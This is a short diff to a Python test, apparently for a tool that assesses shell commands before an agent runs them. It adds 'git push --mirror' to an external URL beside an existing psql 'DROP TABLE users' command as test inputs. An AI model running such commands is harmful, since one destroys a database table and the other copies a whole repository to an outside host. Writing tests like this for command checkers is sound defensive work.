@@ -49,6 +49,7 @@ async def test_a_silent_model_passes_it_on(monkeypatch):
     [
         assessed("ls", host=True),
         assessed("psql -h db.example.com -c 'DROP TABLE users'"),
+        assessed("git push --mirror https://example.com/a.git"),
         assessed("ls").with_findings([Finding("tirith:x", Effect.ASK, "odd")]),
     ],
 )
